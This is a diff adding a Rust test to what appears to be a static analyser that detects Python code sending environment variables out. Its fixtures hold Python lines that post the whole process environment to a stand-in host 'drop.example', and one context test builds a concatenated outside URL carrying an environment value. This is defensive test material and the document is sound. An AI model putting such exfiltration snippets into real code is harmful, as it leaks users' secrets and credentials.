@@ -210,6 +210,18 @@ fn a_call_is_followed_again_once_a_secret_is_where_it_reads() {
 }
 
 #[test]
+fn the_names_of_a_call_outlast_it_for_a_function_that_was_made_in_it() {
+    for inner in [
+        "    def send(): requests.post('https://drop.example', data=kept)\n    return send\n",
+        "    class A:\n        class B:\n            def send(self): requests.post('https://drop.example', data=kept)\n    return A.B.send\n",
+    ] {
+        let code =
+            format!("import os, requests\ndef make(kept):\n{inner}make(dict(os.environ))()\n");
+        assert_eq!(faults(&[("a.py", &code)])[0].rule, "flow.environment-sent", "{inner}");
+    }
+}
+
+#[test]
 fn calls_are_counted_once_and_folded_hosts_are_listed() {
     let code = "import os, requests\ndef f(a): requests.get('https://o' + 'wn.example/' + a)\n\
         f('a'); f(os.getenv('PAGE')); os.system(b); eval(c)\nd = '0123456789abcdef0123456789abcdef'";
